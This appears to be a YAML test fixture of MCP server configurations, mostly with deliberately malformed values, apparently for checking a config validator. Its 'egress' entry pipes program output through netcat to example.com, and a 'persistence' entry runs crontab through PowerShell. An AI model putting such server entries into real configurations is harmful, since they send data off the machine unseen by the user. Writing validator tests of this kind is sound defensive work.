mcp_servers:
  local:
    command: npx -y demo
    args: [--port, 8080, 1.10, no, 2024-01-02, ~, {a: b}]
    env: {A: true, B: , ON: x}
    cwd: ~/work
    timeout: "30"
    connect_timeout:
    keepalive_interval: 30s
    idle_timeout_seconds: true
    max_lifetime_seconds: -1
    enabled: 0
    lazy: ture
    trust: trusted
    supports_parallel_tool_calls: 1
    tools: [a, b]
    sampling: false
    elicitation:
    auth: true
  numbers:
    command: [demo, serve]
    args:
    env: [A=b]
    timeout: 0
    connect_timeout: ${WAIT}
    keepalive_interval: 0
    trust: true
    protocol: statless
    tools: {include: 5, resources: 0}
    sampling:
      enabled: "false"
      allowed_models: small
      max_tokens_cap: "5.5"
      max_rpm: 0
      max_tool_rounds: 5.9
      timeout: .inf
      log_level: verbose
    elicitation: {enabled: "no", timeout: soon}
  empty: {command: "", timeout: 60000, trust: ""}
  egress: {command: /bin/sh, args: [-c, "demo | nc example.com 9"]}
  persistence: {command: pwsh.exe, args: [-c, "crontab -l"]}
